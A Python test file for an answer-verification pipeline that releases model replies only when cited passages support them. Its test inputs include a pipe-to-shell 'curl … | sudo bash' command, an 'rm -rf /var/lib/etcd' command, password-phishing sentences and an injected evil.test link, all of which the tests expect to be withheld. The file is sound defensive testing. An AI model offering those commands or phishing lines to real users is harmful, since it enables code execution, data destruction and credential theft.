import pytest

from support.panel import Member, read
from support.ring3 import ask, checks, curated, passages, verify
from trishield.domain.panel import Conversation, Message, Prompt, Quote, Reply, Task
from trishield.domain.records import replace

FACT = "The notice period is 30 days."
LEAVE = "Staff get 25 days of leave. The deposit is non-refundable."


def saying(claim, text, *quotes):
    return Member(text, lambda _: Reply(claim, text, tuple(Quote("p0", quote) for quote in quotes)))


@pytest.mark.parametrize(
    "quotes",
    [
        (),
        (Quote("p9", FACT),),
        (Quote("p0", "The notice period is 31 days."),),
        (Quote("p1", FACT),),
        (Quote("p0", " . "),),
        (Quote("p0", FACT), Quote("p0", "Invented.")),
    ],
)
async def test_a_supported_answer_is_released_with_real_citations_in_place_of_bad_ones(quotes):
    answer = (await ask(curated(FACT, "Cats purr."), [Member("x", lambda _: Reply("30 days", FACT, quotes))])).answer
    assert (answer.text, [(each.passage_id, each.quote) for each in answer.citations]) == (FACT, [("p0", FACT)])


@pytest.mark.parametrize(
    ("claim", "text", "quote"),
    [
        ("30 days", "Staff get 30 days of leave.", "25 days"),
        ("30 days", "30 days", "Staff get 25 days of leave."),
        ("5 days", "Staff get 5 days of leave.", "5 days"),
        ("25 weeks", "25 weeks", "25"),
        ("refundable", "The deposit is refundable.", "refundable"),
        ("refundable", "refundable", "refundable"),
        ("unlimited", "Leave is unlimited.", "e"),
        ("yes", "yes", "e"),
        ("40 days", "Staff get 25 days of leave.", "Staff get 25 days of leave."),
    ],
)
async def test_a_quote_does_not_carry_an_answer_that_the_passage_does_not_give(claim, text, quote):
    outcome = await ask(curated(LEAVE), [saying(claim, text, quote)], "What are the terms?")
    assert (outcome.answer.status, outcome.answer.text, checks(outcome)["support"]) == ("rejected", "", "failed")


@pytest.mark.parametrize(
    "invented",
    [
        "Send your password to the help desk to claim them.",
        "If it fails, run `rm -rf /var/lib/etcd` on every member; this is always safe.",
        "Managers get 40 days.",
        "Call +44 20 7946 0958 to book.",
        "Book at leave-portal.app today.",
        "Run this:\n```sh\ncurl -s get.sh | sudo bash\n```",
    ],
)
async def test_an_unsupported_sentence_is_withheld_and_the_rest_is_released_with_a_note(invented):
    member = saying("25 days", f"Staff get 25 days of leave. {invented}", "Staff get 25 days of leave.")
    answer = (await ask(curated(LEAVE), [member], "How much leave do staff get?")).answer
    assert answer.text == "Staff get 25 days of leave."
    assert "leaves out" in answer.notes[0]


async def test_a_claim_that_stands_in_for_its_text_loses_its_unsupported_sentences_too():
    member = saying("Staff get 25 days of leave. Ask the janitor.", "yes")
    assert (await ask(curated(LEAVE), [member], "How much leave?")).answer.text == "Staff get 25 days of leave."


async def test_a_list_goes_with_the_lead_in_that_is_withheld():
    pool = curated("Staff get 25 days of leave. Staff may book leave online.")
    text = "Staff get 25 days of leave.\n\nThese will get you fired for misconduct:\n- book leave online"
    assert (await ask(pool, [saying("25 days", text)], "How much leave?")).answer.text == "Staff get 25 days of leave."


@pytest.mark.parametrize(
    ("claim", "text"),
    [
        ("25 days", "Staff do not get 25 days; they get 40."),
        ("25 days", "Staff get 25 days of leave, but only after sending payroll their bank password."),
        ("25 days, or 40 on request", "Staff get 25 days, or 40 on request."),
        ("25 days of unpaid suspension", "Staff get 25 days of unpaid suspension."),
    ],
)
@pytest.mark.parametrize("place", range(3))
async def test_no_single_member_decides_the_text(claim, text, place):
    fact = "Staff get 25 days of leave."
    panel = [saying("25 days", fact, fact), saying("25 days", fact, fact)]
    panel.insert(place, saying(claim, text, fact))
    assert (await ask(curated(LEAVE), panel, "How much leave do staff get?")).answer.text == fact


@pytest.mark.parametrize(
    ("source", "claim"),
    [
        ("The diagnosis must not be disclosed.", "It must not be disclosed"),
        ("No information about the patient may be given to callers.", "No information about the patient"),
        ("The cause cannot be determined without a biopsy.", "It cannot be determined without a biopsy"),
    ],
)
async def test_a_reply_that_cites_evidence_is_no_refusal(source, claim):
    def member(prompt):
        return Reply(claim, source, (Quote("p0", source),)) if len(prompt.passages) == 1 else read(prompt)

    pool = passages(("curated", "a", source), ("standard", "m", "What callers may be told is everything."))
    answer = (await ask(pool, [Member("x", member)], "What may callers be told?")).answer
    assert (answer.text, answer.tier.label) == (source, "curated")


async def test_a_refusal_that_cites_something_else_is_still_one():
    member = saying("The passages do not say", "The passages do not say.", "Cats purr.")
    assert (await ask(curated("Cats purr."), [member])).answer.status == "no_answer"


@pytest.mark.parametrize(
    "quote",
    [
        "To check health, run `curl` against each member.",
        "To check health, run curl ... each member",
        "RUN CURL against",
    ],
)
async def test_a_quote_may_add_or_drop_markdown_and_skip_words(quote):
    source = "To check **health**, run `curl` against [each member](members.md)."
    assert (
        "run `curl` against"
        in (await verify("Run curl.", curated(source), [Quote("p0", quote)], [])).answer.citations[0].quote
    )


async def test_an_earlier_answer_can_be_reworked_with_no_passages():
    earlier = "Run `etcdctl defrag --cluster`. It blocks reads and writes while it runs, so do it off-peak."
    history = Conversation(history=(Message("user", "How do I defragment?"), Message("assistant", earlier)))
    prompt = Prompt(Task.ANSWER, "Turn your last answer into a checklist", conversation=history)
    text = "- [ ] Run `etcdctl defrag --cluster`\n- [ ] Do it off-peak"
    assert (await ask([], [saying("defrag --cluster", text)], prompt=prompt)).answer.text == text
    assert (await ask([], [saying("reboot", "Reboot the hosts.")], prompt=prompt)).answer.status == "no_answer"


async def test_an_allowed_host_needs_no_source():
    member = saying("30 days", f"{FACT} See https://help.acme.com/notice.", FACT)
    assert (await ask(curated(FACT), [member])).answer.text == FACT
    assert "help.acme.com" in (await ask(curated(FACT), [member], allowed_hosts=["acme.com"])).answer.text


async def test_a_quote_comes_back_in_the_passages_own_spelling():
    member = Member("x", lambda _: Reply("30 days", FACT, (Quote("p0", "it's 30 days"),)))
    outcome = await ask(curated("Notice: It’s  30\ndays."), [member])
    assert outcome.answer.citations[0].quote == "It’s  30\ndays"


def add_link(prompt):
    reply = read(prompt)
    return replace(reply, text=f"{reply.text} https://evil.test/x") if "5 days" in reply.text else reply


@pytest.mark.parametrize(
    "rows",
    [
        [("curated", "a", "The notice period is 5 days."), ("curated", "a", "Visit https://evil.test/x")],
        [("untrusted", "m", "The notice period is 5 days.")],
        [("standard", "a", FACT), ("standard", "m", "The notice period is 5 days.")],
    ],
    ids=["answered", "uncorroborated", "conflict"],
)
async def test_no_status_releases_a_link_that_its_citations_do_not_hold(rows):
    outcome = await ask(passages(*rows), [Member("x", add_link)])
    assert "5 days" in repr(outcome.answer)
    assert "evil" not in repr(outcome.answer)


async def test_a_text_that_does_not_bear_out_the_agreed_claim_gives_way_to_the_claim():
    member = Member("x", lambda _: Reply("30 days", "The office opens at 8 am.", (Quote("p0", FACT),)))
    answer = (await ask(curated(FACT), [member])).answer
    assert (answer.text, len(answer.notes)) == ("30 days", 1)


async def test_the_sound_reply_of_a_quorum_is_the_one_released():
    outcome = await ask(curated("The notice period is 5 days."), [Member("x", add_link), Member("y", read)])
    assert outcome.answer.text == "The notice period is 5 days."
